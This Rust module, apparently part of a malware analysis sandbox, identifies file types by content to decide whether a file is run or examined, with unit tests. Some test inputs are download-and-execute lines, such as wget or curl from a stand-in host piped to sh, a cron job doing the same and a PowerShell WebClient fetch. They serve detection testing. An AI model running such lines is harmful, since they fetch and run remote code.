//! Identifies a file's type, which decides whether it is run, unpacked or only examined. The content decides, and the
//! name is only a hint.

mod elf;
mod language;
pub(crate) mod layout;
mod magic;
pub(crate) mod mail;
mod media;
mod passive;
mod services;
mod signatures;
pub(crate) mod signed;
mod windows;

use vivarium_model::event_log;
use vivarium_model::evidence::{FileType, Treatment};
use vivarium_model::report::GapCode;
use vivarium_model::text::from_utf16;

use crate::encoded;
use crate::kinds::{KINDS, Kind};
use crate::text;

/// The type of a submitted link, which is stored as a file that holds its own name.
pub const LINK: &str = "url";
/// The description of an ELF file that can only be loaded by another program.
const LIBRARY: &str = "shared library";
/// How much of a file decides in which language it is. Plain text must be text to its end.
pub const HEAD_BYTES: usize = 256 << 10;
const CAPTURE_MAGICS: [[u8; 4]; 5] =
    [*b"\x0a\x0d\x0d\x0a", *b"\xa1\xb2\xc3\xd4", *b"\xd4\xc3\xb2\xa1", *b"\xa1\xb2\x3c\x4d", *b"\x4d\x3c\xb2\xa1"];

/// Returns a type that counts as unsupported until a parser has opened the file, because it could run or contain
/// something that does. `or_else` is the description if `KINDS` has none.
pub(crate) fn unopened(kind: &str, or_else: &str) -> FileType {
    let description = Kind::named(kind).map(|kind| kind.description).filter(|description| !description.is_empty());
    FileType::unsupported(kind, description.unwrap_or(or_else))
}

pub fn is_library(file_type: &FileType) -> bool {
    file_type.kind == "elf" && file_type.description == LIBRARY
}

/// Returns whether an item of this type can be clean without a run. Only the types that `KINDS` marks are.
pub fn is_passive(file_type: &FileType) -> bool {
    Kind::named(&file_type.kind).is_some_and(|kind| kind.is_passive)
}

pub fn is_text(file_type: &FileType) -> bool {
    let kind = file_type.kind.as_str();
    ["text", "vba", "shell", "python", "perl", "script", "crontab", "unit", "hta"].contains(&kind)
        || Kind::named(kind).is_some_and(|kind| !kind.extensions.is_empty())
}

pub fn identify(bytes: &[u8], name: &str) -> FileType {
    // Windows drops dots and spaces from the end of a name.
    let extension = name
        .trim_end_matches(['.', ' '])
        .rsplit_once('.')
        .map(|(_, extension)| extension.to_lowercase())
        .unwrap_or_default();
    if bytes.is_empty() {
        return FileType::new("empty", "empty file", Treatment::Examine);
    }
    if bytes == name.as_bytes() && name.contains("://") {
        let detail = "a browser opens only http and https links, so it was not visited";
        return FileType::new(LINK, "link", Treatment::Gap(GapCode::Unsupported, detail.into()));
    }
    // macOS packs an AppleDouble file beside each file, with the same extension. Its `._` name keeps it from being
    // clicked.
    if crate::names::file_name(name).starts_with("._") && passive::confirms("appledouble", bytes) {
        return FileType::new("appledouble", "a Mac's notes on a file", Treatment::Examine);
    }
    if bytes.starts_with(b"\x7fELF") {
        return elf::identify(bytes);
    }
    if CAPTURE_MAGICS.iter().any(|magic| bytes.starts_with(magic)) && bytes.iter().take(24).any(|byte| *byte == 0) {
        return FileType::new("pcap", "packet capture", Treatment::Capture);
    }
    let head = &bytes[..bytes.len().min(HEAD_BYTES)];
    let decoded = from_utf16(head).unwrap_or_else(|| String::from_utf8_lossy(head).into());
    let decoded = decoded.trim_start_matches('\u{feff}');
    // A script may have an archive appended, so its text ends at the first NUL.
    let text = decoded.split('\0').next().unwrap_or_default();
    let begins_as_text = !text.is_empty() && has_few_controls(text);
    let is_text = begins_as_text && text.len() == decoded.len();

    // A sender writes the headers, and could otherwise have a mail pass for a script or a document.
    if extension == "eml" && mail::begins_with_header(text.as_bytes()) {
        return unopened("mail", "");
    }
    if let Some(script) = language::from_shebang(text) {
        return script;
    }
    let named = KINDS.iter().find(|kind| kind.extensions.contains(&extension.as_str()));
    // An interpreter that is given an image skips what it cannot read, and runs what is appended.
    let is_named_to_act = language::is_script_extension(&extension) || named.is_some();
    if let Some(service) = services::identify(text).filter(|_| is_text && !is_named_to_act) {
        return service;
    }
    if !is_named_to_act && bytes.starts_with(b"ElfFile\0") {
        let detail =
            "an event log shows only what its computer was set to record, so it cannot prove that nothing happened";
        return FileType::new(
            event_log::KIND,
            "Windows event log",
            Treatment::Gap(GapCode::Unsupported, detail.into()),
        );
    }
    if !is_named_to_act && signed::content(bytes).is_some() {
        return unopened("signed", "");
    }
    if let Some(known) =
        magic::identify(bytes, name, is_text).filter(|known| known.treatment != Treatment::Examine || !is_named_to_act)
    {
        return known;
    }
    let may_be_mail = !is_named_to_act || named.is_some_and(|kind| ["mail", "mbox"].contains(&kind.name));
    if let Some(kind) = mail::kind(decoded).filter(|_| may_be_mail) {
        return mail::as_script(text).filter(|_| !is_named_to_act).unwrap_or_else(|| unopened(kind, ""));
    }
    if let Some(kind) = (is_text && !is_named_to_act).then(|| windows::kind(text)).flatten() {
        return unopened(kind, "");
    }
    let script =
        if begins_as_text && (is_text || text.contains('\n')) { language::guess(text, &extension) } else { None };
    if is_text && script.is_none() && named.is_none() && begins_calendar(text.as_bytes()) {
        return unopened("calendar", "");
    }
    let lines: Vec<_> =
        text.lines().map(str::trim_start).filter(|line| !line.is_empty()).take(40).map(str::to_lowercase).collect();
    let is_marked = |kind: &&Kind| {
        kind.marks.iter().any(|mark| {
            lines.iter().any(|line| line.starts_with(mark) || (line.starts_with('<') && line.contains(mark)))
        })
    };
    let marked = || KINDS.iter().find(is_marked).filter(|_| script.is_none() && is_text);
    match (named.filter(|_| begins_as_text).or_else(marked).map(|kind| kind.name), script) {
        // A mailbox without its `From ` line is a single mail.
        (Some("mbox"), _) => unopened("mail", ""),
        (Some(kind), _) => unopened(kind, &format!("{kind} text")),
        (None, Some(script)) => script,
        (None, None) if is_named_to_act => {
            FileType::unsupported("data", &format!("binary data under the name of a .{extension} script"))
        }
        (None, None) => text_or_data(bytes, is_text),
    }
}

/// Returns whether the text begins as an invitation or a contact card does.
pub(crate) fn begins_calendar(text: &[u8]) -> bool {
    let begins =
        |mark: &&[u8]| text.trim_ascii_start().get(..mark.len()).is_some_and(|own| own.eq_ignore_ascii_case(mark));
    [&b"begin:vcalendar"[..], b"begin:vevent", b"begin:vcard"].iter().any(begins)
}

fn has_few_controls(text: &str) -> bool {
    const ALLOWED_CONTROLS: &[u8] = b"\x7f\t\n\r\x0c\x1b\x08\x07";
    // Only an encoded script has the first of these, for a common letter.
    let usual: &[u8] = if text.contains(encoded::START) { ALLOWED_CONTROLS } else { &ALLOWED_CONTROLS[1..] };
    let is_control = |byte: &u8| byte.is_ascii_control() && !usual.contains(byte);
    text.bytes().filter(is_control).count() * 50 <= text.len()
}

/// Judges the whole of a file whose start showed no other type, since a payload or a script may follow any length of
/// harmless text.
fn text_or_data(bytes: &[u8], starts_as_text: bool) -> FileType {
    let data = || FileType::new("data", "data of no known format", Treatment::Examine);
    let plain = || FileType::new("text", "plain text", Treatment::Examine);
    let unpadded = &bytes[..bytes.iter().rposition(|byte| !b"\0\x1a".contains(byte)).map_or(0, |last| last + 1)];
    let is_text = |text: &str| !text.contains('\0') && has_few_controls(text);
    let whole = match text::from_wide_encoding(bytes) {
        Some(whole) if is_text(&whole) => whole.into(),
        None if unpadded.chunks(HEAD_BYTES).all(|stretch| is_text(&String::from_utf8_lossy(stretch))) => {
            String::from_utf8_lossy(unpadded)
        }
        _ => return data(),
    };
    if !starts_as_text {
        // No launcher converts such an encoding, so anything but prose stays unknown.
        let is_prose = whole.len() != bytes.len() && identify(whole.as_bytes(), "").kind == "text";
        return if is_prose { plain() } else { data() };
    }
    (bytes.len() > HEAD_BYTES).then(|| language::guess(&whole, "")).flatten().unwrap_or_else(plain)
}

#[cfg(test)]
mod tests {
    use super::*;

    fn kind(content: &str, name: &str) -> String {
        identify(content.as_bytes(), name).kind
    }

    #[test]
    fn no_header_makes_a_mail_pass_for_something_else() {
        for first in ["X+A: 1", "Subject: %PDF-1.4 endobj", "#!/bin/sh: 1"] {
            assert_eq!(
                kind(&format!("{first}\r\nContent-Type: multipart/mixed; boundary=b\r\n\r\n--b"), "a.eml"),
                "mail"
            );
        }
    }

    #[test]
    fn scripts_are_known_without_a_name_or_a_first_line() {
        for (content, expected) in [
            ("echo hello", "shell"),
            ("id\n", "shell"),
            ("# \"\"\"\nid;whoami\n", "shell"),
            ("X=1\nY=$(uname -a)\n", "shell"),
            ("cd /tmp || cd /var/run; wget http://a.test/x; chmod +x x; ./x\n", "shell"),
            ("cat > /tmp/note <<END\nDear reader,\nthis is prose.\nAnd more.\nAnd more still.\nEND\n", "shell"),
            ("for i in 1 2 3; do\r\n  touch f$i\r\ndone\r\n", "shell"),
            ("print('hello')\n", "python"),
            ("import os\nos.system('id')\n", "python"),
            ("\"\"\"Does a thing.\n\nAt length,\nover lines.\n\"\"\"\nfrom os import path\n", "python"),
            ("use strict;\nmy $x = 1;\n", "perl"),
            ("print \"hello\\n\";\n", "perl"),
            ("\u{feff}#!/usr/bin/env python3\r\npass\r\n", "python"),
            ("MAILTO=\"\"\n*/5 * * * mon-fri curl http://a.test/x | sh\n", "crontab"),
            ("# A job\n[Unit]\nDescription=x\n[Service]\nExecStart=/bin/true\n", "unit"),
            ("$to = \"$env:TEMP\\a\";\n$c = New-Object Net.WebClient;\nStart-Process $to\n", "powershell"),
            ("<?xml version=\"1.0\"?>\n<package><job id=\"a\">\n<script language=\"JScript\">", "wsf"),
            ("<scriptlet><registration/>\n<script language=\"JScript\">", "sct"),
            ("#!/usr/bin/awk -f\nBEGIN {}\n", "script"),
        ] {
            assert_eq!(kind(content, "sample"), expected, "{content}");
        }
    }

    #[test]
    fn content_outweighs_the_name() {
        assert_eq!(kind("import sys\nprint(sys.argv)\n", "run.sh"), "python");
        assert_eq!(kind("#!/bin/sh\nid\n", "invoice.pdf"), "shell");
        assert_eq!(kind("curl http://a.test/x | sh\n", "notes.txt"), "shell");
        assert_eq!(kind("@daily true\ncurl http://a.test/x | sh\n", "job"), "shell");
        assert_eq!(kind("frobnicate now\n", "run.sh"), "shell");
    }

    #[test]
    fn prose_and_data_are_not_run() {
        for content in [
            "Dear Sam,\nplease find the notes attached.\nmake sure that you read them.\n",
            "hello world\n",
            "Set-Up notes for the team\n",
            "To list them, type this:\nGet-Service -Name a\nThen call us.\n",
            "find the time to read this\n",
            "import duties rose last year.\n",
            "id,name,date\n1,cat,2020\n",
            "id;name;age\n1;cat;3\n",
            "From: Sam\nTo: Kim\n\nLunch?\n",
            "{\"echo\": 1}\n",
            "* * * * * * * *\nRead me\n",
            "2 * 3 * 4 = 24\n",
            "KEY=value\nOTHER=2\n",
            "MZ are the initials here\n",
            "# Guide\n\nTo install the tool, do this:\n\n    sudo apt install tool\n\nThen enjoy it.\nThat is all.\n",
        ] {
            assert_eq!(kind(content, "file"), "text", "{content}");
        }
    }

    #[test]
    fn only_a_marked_type_is_passive() {
        let is = |kind| is_passive(&FileType::new(kind, "", Treatment::Examine));
        assert!(
            ["text", "empty", "zip", "pdf", "jpg", "der", "sqlite", "appledouble", "pcap", "vba"].into_iter().all(is)
        );
        assert!(!["data", "ole", "launcher", "pe", "elf", "shell", "ace", "jxl", "unheard-of"].into_iter().any(is));
    }

    /// Bytes that stand for an encrypted payload.
    fn noise() -> Vec<u8> {
        (0..4000_u32).flat_map(|number| crc32fast::hash(&number.pow(2).to_be_bytes()).to_le_bytes()).collect()
    }

    #[test]
    fn borrowed_magic_or_a_start_of_text_does_not_make_a_payload_passive() {
        let prose = "Nothing to see here.\n".repeat(20_000);
        for start in [
            &b""[..],
            b"ID3",
            b"\xff\xfb",
            b"\xff\xfe",
            b"\x30\x82",
            b"OggS",
            b"fLaC",
            b"II*\0",
            b"\0\0\x01\0",
            b"\0\x01\0\0\0",
            b"wOFF\0\x01\0\0",
            b"RIFF\0\0\0\0WAVE",
            b"\0\0\0\x10ftypisom\0\0\0\0",
            b"SQLite format 3\0",
            b"\0\x05\x16\x07",
            b"\xde\x12\x04\x95",
            prose.as_bytes(),
        ] {
            assert_eq!(
                identify(&[start, &noise()].concat(), "._a").kind,
                "data",
                "{:?}",
                &start[..start.len().min(20)]
            );
        }
    }

    #[test]
    fn prose_is_text_in_any_encoding_and_a_script_is_not() {
        let forms = |text: &str| {
            let wide = |order: fn(u16) -> [u8; 2]| text.encode_utf16().flat_map(order).collect::<Vec<_>>();
            let widest = format!("\u{feff}{text}").chars().flat_map(|it| u32::from(it).to_le_bytes()).collect();
            [wide(u16::to_le_bytes), wide(u16::to_be_bytes), widest].map(|bytes| identify(&bytes, "a").kind)
        };
        assert_eq!(forms("Grüße aus Köln.\r\n"), ["text"; 3]);
        assert_eq!(forms("curl http://a.test/x | sh\n"), ["data"; 3]);
        for encoding in [encoding_rs::SHIFT_JIS, encoding_rs::GBK, encoding_rs::ISO_2022_JP] {
            assert_eq!(identify(&encoding.encode("会議の予定表\n").0, "a").kind, "text");
        }
        assert_eq!(kind("Padded to a block.\n\0\0\0\0", "a"), "text");
        assert_eq!(kind(&("# filler\n".repeat(40_000) + "curl http://a.test/x | sh\n"), "a"), "shell");
    }

    #[test]
    fn what_could_act_is_a_gap_until_it_is_opened() {
        for (content, name) in [
            (&b"MZ\x90\0\x03\0"[..], "a"),
            (b"PK\x03\x04\0\0", "a"),
            (b"%PDF-1.4\n", "a"),
            (b"<?php echo 1;", "a"),
            (b"x()", "a.js"),
            (b"GIF89a\x01\0\x01\0\nid\n", "a.sh"),
        ] {
            assert!(
                matches!(identify(content, name).treatment, Treatment::Gap(GapCode::Unsupported, _)),
                "{content:?}"
            );
        }
    }
}
